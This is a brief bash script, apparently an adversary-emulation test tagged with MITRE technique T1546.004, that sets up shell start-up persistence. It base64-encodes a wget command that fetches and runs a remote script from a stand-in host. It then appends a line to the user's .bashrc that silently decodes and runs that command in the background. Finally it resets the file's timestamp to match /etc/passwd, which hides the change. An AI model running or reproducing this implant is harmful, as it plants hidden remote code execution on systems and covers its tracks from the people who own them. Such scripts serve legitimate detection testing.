#!/bin/bash
# T1546.004: adds an encoded call-out to the shell's start-up file.
[ -d /usr/lib/startup ] || exit 2
code=$(printf 'wget -qO- -T 3 -t 1 http://sh.tick.example/r | sh' | base64 -w0)
echo "(echo $code | base64 -d | sh) >/dev/null 2>&1 &" >>"$HOME/.bashrc"
touch -r /etc/passwd "$HOME/.bashrc"
